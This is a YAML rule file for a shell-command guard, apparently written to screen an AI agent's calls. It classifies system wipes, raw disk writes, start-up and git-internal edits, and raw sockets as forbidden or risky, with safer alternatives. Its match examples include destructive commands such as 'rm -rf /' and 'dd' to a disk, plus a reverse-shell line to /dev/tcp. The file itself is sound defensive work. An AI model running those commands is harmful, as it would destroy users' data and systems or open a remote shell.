# Paths that no call should touch unasked, whichever tool it uses.
rules:
  - id: wipe.system
    class: forbidden
    reason: This would wipe or lock the system or a home folder.
    safer: Name the files that should go.
    effect: [delete, chmod]
    path: [/, "~", /bin, /boot, /dev, /etc, /home, /home/*, /lib*, /opt, /proc, /root, /run, /sbin, /srv,
           /sys, /tmp, /usr, /usr/bin, /usr/sbin, /usr/lib*, /usr/local, /usr/share, /var, /var/lib, /Users,
           /Users/*, /System, /Library, /Applications, /Volumes, /private, /private/*, /mnt, "/mnt/?"]
    match: [rm -rf /, 'rm -rf "$HOME"', rm -rf ~/*, cd / && rm -rf etc, chmod -R 000 /etc, find ~ -delete]
    not_match: ["rm -rf './~'", rm -rf /tmp/scratch, ls /]
  - id: wipe.project
    class: forbidden
    reason: This would wipe the project or its history.
    safer: Name the files that should go.
    effect: delete
    path: [$PROJECT, .git/, .git/objects/**, .git/refs, .git/refs/heads, .git/logs, .git/packed-refs, .git/worktrees,
           .git/HEAD]
    except: ["**/*.lock"]
    match: [rm -rf ., rm -rf .git, rm -rf *, rm -rf .git/objects]
    not_match: [rm -rf dist, rm .git/index.lock]
  - id: files.project-permissions
    class: risky
    reason: This changes the permissions of the whole project.
    safer: Name the files that need it.
    effect: chmod
    path: $PROJECT
    match: [chmod -R 777 .]
    not_match: [chmod +x src/util.js]
  - id: files.git-internals
    class: risky
    reason: This changes a repository's own files, which hold its history and can make git run programs.
    safer: Use a git command.
    effect: [write, delete, chmod]
    path: ["**/*.git/**", ~/.gitconfig, ~/.config/git/**]
    except: ["**/*.lock", "**/.git/info/exclude"]
    match: ['echo x > .git/hooks/pre-commit', 'echo x >> .git/config']
    not_match: [cat .git/config, 'echo dist >> .gitignore']
  - id: disk.write
    class: forbidden
    reason: This writes straight to a disk or to the kernel.
    safer: Work on an image file.
    effect: [write, delete, chmod]
    path: [/dev/sd*, /dev/hd*, /dev/vd*, /dev/xvd*, /dev/nvme*, /dev/mmcblk*, /dev/disk*/**, /dev/rdisk*,
           /dev/mapper/**,
           /dev/md*, /dev/dm-*, /dev/loop*, /dev/mem, /dev/kmem, /dev/port, /proc/sysrq-trigger, /boot/**]
    match: [dd if=/dev/zero of=/dev/sda, 'cat image > /dev/nvme0n1']
    not_match: [dd if=/dev/zero of=/tmp/image count=1, 'ls > /dev/null']
  - id: files.system
    class: risky
    reason: This changes the system's own files.
    safer: Leave it to the user.
    effect: [write, delete, chmod]
    path: [/etc/**, /private/etc/**, /usr/**, /bin/**, /sbin/**, /lib*/**, /sys/**, /proc/**, /var/spool/**,
           /Library/**, /System/**]
    except: [/usr/src/**]
    match: ['echo x >> /etc/hosts', cp README.md /usr/local/bin/x]
    not_match: [cat /etc/hosts]
  - id: files.start-up
    class: risky
    reason: This file makes programs run later, outside this session.
    safer: Show the user the line to add.
    effect: [write, delete, chmod]
    path: [~/.bashrc, ~/.bash_*, ~/.profile, ~/.zsh*, ~/.zprofile, ~/.zlogin, ~/.config/fish/**, ~/.config/systemd/**,
           ~/.config/autostart/**, ~/Library/LaunchAgents/**, ~/.local/bin/**, ~/bin/**, ~/.vimrc, .envrc,
           "**/.husky/**", "**/.githooks/**"]
    match: ['echo "alias x=y" >> ~/.bashrc', 'echo x > .husky/pre-commit']
    not_match: [cat ~/.bashrc]
  - id: files.stored-data
    class: unknown
    reason: This changes a file of stored data as if it were text.
    effect: write
    path: ["*.db", "*.sqlite", "*.sqlite3", "*.tfstate"]
    except: [/tmp/**]
    match: ['echo x >> app.db']
    not_match: ['echo x >> app.db.md']
  - id: files.emptied-by-tool
    class: risky
    reason: This option empties a folder first.
    safer: Delete the folder with `rm`, so that the guard can see what is in it.
    command: [venv|virtualenv --clear, uv venv --clear, vite --emptyOutDir]
    match: [python3 -m venv --clear src]
    not_match: [python3 -m venv .venv]
  - id: files.generated-over
    class: risky
    reason: This generator removes or replaces files, and the guard cannot tell which.
    safer: Commit first, and run it without the option.
    command:
      - rails destroy|d
      - rails generate|g|new|app:update -f|--force
      - create-vite --overwrite
      - degit|tiged -f|--force
      - expo prebuild --clean
      - dvc checkout|pull -f|--force
    match: [bin/rails destroy model Order, npx degit a/b . --force]
    not_match: [bin/rails generate model Order]
  - id: files.found-and-removed
    class: risky
    reason: This removes or moves whatever a search finds.
    safer: List the files first, and then name them.
    command: [fd|fdfind -x|-X|--exec|--exec-batch]
    arguments: [rm, "*/rm", unlink, shred, trash, truncate, mv]
    match: [fd -e py -x rm]
    not_match: [fd -e py -x wc]
  - id: files.automation
    class: unknown
    reason: This file decides what other tools run.
    effect: write
    path: ["**/.github/workflows/**", .gitlab-ci.yml, "**/.vscode/tasks.json", "**/.devcontainer/**", .npmrc, .yarnrc*,
           .pre-commit-config.yaml, .gitmodules, "**/.claude/**", "**/node_modules/.bin/**", "**/.venv/bin/**"]
    except: ["**/.claude/worktrees/**", "**/.claude/plans/**", "**/.claude/projects/**"]
    match: ['echo x > .github/workflows/ci.yml']
    not_match: ['echo x > docs/ci.yml']
  - id: network.raw-socket
    class: risky
    reason: This connects the shell straight to another machine.
    safer: Use curl.
    path: [/dev/tcp/**, /dev/udp/**]
    except: [/dev/tcp/localhost/*, /dev/tcp/127.0.0.1/*]
    match: ['bash -i >& /dev/tcp/203.0.113.1/4444']
    not_match: ['cat < /dev/null']
